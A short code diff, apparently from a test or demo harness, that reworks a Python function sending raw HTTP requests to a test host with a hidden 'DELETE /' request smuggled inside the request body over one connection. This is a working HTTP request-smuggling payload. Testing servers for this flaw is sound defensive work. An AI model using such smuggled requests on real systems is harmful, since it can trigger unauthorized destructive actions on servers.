@@ -72,15 +72,10 @@ def logins():
 
 
 def smuggle():
-    hidden = "DELETE / HTTP/1.1\r\nHost: api.test\r\nConnection: close\r\n\r\n"
-    raw(f"GET /careless HTTP/1.1\r\nHost: api.test\r\nContent-Length: {len(hidden)}\r\n\r\n{hidden}")
-
-
-def smuggle_by_post():
     hidden = "DELETE / HTTP/1.1\r\nHost: api.test\r\n\r\n"
     with connect() as connection:
-        for _ in range(2):
-            head = f"POST /careless HTTP/1.1\r\nHost: api.test\r\nContent-Length: {len(hidden)}\r\n\r\n"
+        for method in "GET", "POST", "POST":
+            head = f"{method} /careless HTTP/1.1\r\nHost: api.test\r\nContent-Length: {len(hidden)}\r\n\r\n"
             connection.sendall((head + hidden).encode())
             print(next(line for line in connection.makefile("rb") if line == b"ok\n").decode(), end="")
 
